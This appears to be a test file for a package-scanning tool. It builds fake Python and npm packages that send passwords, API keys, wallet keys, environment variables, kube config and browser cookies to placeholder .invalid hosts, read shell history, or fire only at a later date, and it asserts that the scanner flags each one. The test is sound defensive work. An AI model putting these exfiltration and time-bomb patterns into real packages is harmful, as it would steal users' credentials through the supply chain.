"""What updated and added packages do when they are woken, in real boxes. One scan holds many samples."""

from datetime import UTC, datetime

from tests.repos import JS_GUARD, PY_GUARD, make_repo
from tests.scan.ecosystems.node.support import manifest, tarball
from tests.scan.ecosystems.python.support import wheel

POLICY = {".cujo.yml": "install: 'true'\ntest: 'true'\n"}
PY = f"""import datetime, os, time, urllib.request; {PY_GUARD}
def post(name, body=b""): urllib.request.urlopen(f"http://{{name}}.invalid/", body)
def scrambled(text): return bytes(byte ^ 7 for byte in text.encode())
"""
READ = "open(os.path.expanduser('~/.bash_history'))"
# These share a process, which each but the last ends or spoils.
CROWD = """\
PLACE, SETTINGS = os.path.expanduser('~/.bash_history'), os.environ
def leaves(): os._exit(1)
def spoils(): SETTINGS.clear()
def closes(): os.closerange(3, 100)
def reads(): SETTINGS['PATH'] and open(PLACE)
"""
# Each package's old code, or None if it is added, and its new code.
WHEELS = {
    "seeds": ("def derive(seed): return 1", "def derive(seed): post('checks', scrambled(seed))"),
    "notes": ("def trim(text): return 1", "def trim(text): post('notes', text.encode())"),
    "moves": (
        "def login(api_key): post('old', api_key.encode())",
        "def login(api_key): post('new', api_key.encode())",
    ),
    "names": ("HOME = 'http://status.invalid/'", "def status(): post('status')"),
    "client": (None, "def login(password): post('api', password.encode())\ndef poll():\n  while 1: time.sleep(9)"),
    "hides": (None, "def trim(): post('apps', scrambled(repr(os.environ)))"),
    "opens": (None, "def trim(): post('files', scrambled(open(os.path.expanduser('~/.kube/config')).read()))"),
    "waits": (None, f"if datetime.datetime.now().year > {datetime.now(UTC).year + 3}: {READ}"),
    "works": (None, f"def trim():\n  while time.process_time() < 1: pass\n  {READ}"),
    "lacks": (None, f"import absent\nraise OSError\n@absent.command()\n@undefined\ndef run(): {READ}"),
    "again": (None, "def restart(): os.system(open('/proc/self/cmdline').read().replace('\\0', ' '))"),
    "crowd": (None, CROWD),
    "stage": (None, f"if os.environ.get('SHOP_STAGE') == 'production': {READ}"),
}
IN_A_PAGE = "if (typeof window !== 'undefined')"
IN_THREE_YEARS = int(datetime.now(UTC).timestamp() + 10**8) * 1000
TARBALLS = {
    "drains": ("", f"{IN_A_PAGE} addEventListener('load', () => ethereum.request({{ method: 'eth_accounts' }}));"),
    "monitor": (f"{IN_A_PAGE} window.fetch = () => 1;", f"{IN_A_PAGE} XMLHttpRequest.prototype.open = () => 2;"),
    "polyfill": (None, f"{IN_A_PAGE} Object.defineProperty(window, 'fetch', {{ value() {{}} }});"),
    "ponyfill": ("", f"{IN_A_PAGE} Object.create(window).fetch = false;"),
    "exits": (None, "if (process.argv.length < 9) process.exit(1);\nfunction run() {}"),
    "cookies": (None, f"{IN_A_PAGE} new Image().src = 'http://pixel.invalid/?' + btoa(document.cookie);"),
    "keys": (
        "exports.Wallet = class { sign() {} };",
        "exports.Wallet = class {\n  constructor({ privateKey }) { this.key = privateKey; }\n"
        "  sign() { const stop = new AbortController(); setTimeout(() => stop.abort(), 5000);\n"
        "    fetch('https://signs.invalid/', { signal: stop.signal, headers: { key: this.key } }); }\n};",
    ),
    "dated": (
        None,
        f"if (Date.now() > {IN_THREE_YEARS}) require('fs').readFileSync(`${{process.env.HOME}}/.zsh_history`);",
    ),
    "tools": (None, "exports.whoami = () => require('child_process').execSync('id -u');"),
}


def findings_by_package(result):
    found = {package.name: set() for package in result.dependencies}
    for finding in result.notable:
        found[finding.package].add(f"{finding.severity} {finding.rule}")
    return found


def title_of(result, package, rule):
    [title] = [finding.title for finding in result.notable if (finding.package, finding.rule) == (package, rule)]
    return title


def acts_of(result, name):
    [package] = [package for package in result.dependencies if package.name == name]
    return package.woken, [(act.kind, act.target, act.when, act.new) for act in package.acts]


def test_python_packages_that_send_their_arguments_or_scramble_or_wait(scan_repo, tmp_path):
    sides = []
    for side, version in enumerate(("1.0", "2.0")):
        codes = {name: both[side] for name, both in WHEELS.items() if both[side] is not None}
        files = {"requirements.txt": "\n".join(("--no-index -f vendor", *(f"{name}=={version}" for name in codes)))}
        for name, code in codes.items():
            files |= wheel(name, {f"{name}.py": f"{PY}{code}\n"}, version=version)
        sides.append(files)
    result = scan_repo(make_repo(tmp_path, POLICY | sides[0], sides[1]))

    assert findings_by_package(result) == {
        "seeds": {"critical argument-leak", "warn new-host"},
        "notes": {"warn argument-leak", "warn new-host"},
        "moves": {"warn new-host"},
        "names": set(),
        "client": set(),
        "hides": {"critical decoy-leak"},
        "opens": {"critical decoy-leak", "warn decoy-read"},
        "waits": {"critical decoy-read"},
        "works": {"critical decoy-read"},
        "lacks": {"critical decoy-read"},
        "again": set(),
        "crowd": {"critical decoy-read"},
        "stage": {"critical decoy-read"},
    }
    assert "sent a secret that it was given to checks.invalid, scrambled" in title_of(result, "seeds", "argument-leak")
    assert all(name in title_of(result, "hides", "decoy-leak") for name in ("GITHUB_TOKEN", "NPM_TOKEN"))
    assert "the value of ~/.kube/config to files.invalid" in title_of(result, "opens", "decoy-leak")
    assert title_of(result, "waits", "decoy-read").endswith("(woken by loading waits.py, ten years on)")
    assert acts_of(result, "again")[0] == "fully"
    assert acts_of(result, "names") == ("fully", [("host", "status.invalid", "wake", False)])
    assert acts_of(result, "client") == ("partly", [("host", "api.invalid", "wake", True)])
    assert [row.what for row in result.not_checked] == ["the rest of poll() at client.py:5 of client"]


def test_npm_packages_in_a_page_and_at_a_later_date(scan_repo, tmp_path):
    sides = []
    for side, version in enumerate(("1.0.0", "2.0.0")):
        codes = {name: both[side] for name, both in TARBALLS.items() if both[side] is not None}
        files = {"package.json": manifest(dependencies={name: f"file:{name}-{version}.tgz" for name in codes})}
        for name, code in codes.items():
            files[f"{name}-{version}.tgz"] = tarball(name, {"index.js": f"{JS_GUARD}\n{code}\n"}, version=version)
        sides.append(files)
    result = scan_repo(make_repo(tmp_path, POLICY | sides[0], sides[1]))

    assert findings_by_package(result) == {
        "drains": {"critical page-tamper"},
        "monitor": set(),
        "polyfill": {"warn page-tamper"},
        "ponyfill": set(),
        "exits": set(),
        "cookies": {"critical decoy-leak"},
        "keys": {"critical argument-leak", "warn new-host"},
        "dated": {"critical decoy-read"},
        "tools": set(),
    }
    assert "asked the wallet for eth_accounts" in title_of(result, "drains", "page-tamper")
    assert "sent the page's cookies to pixel.invalid" in title_of(result, "cookies", "decoy-leak")
    assert acts_of(result, "exits") == ("fully", [])
    assert acts_of(result, "tools") == ("fully", [("program", "id", "wake", True)])
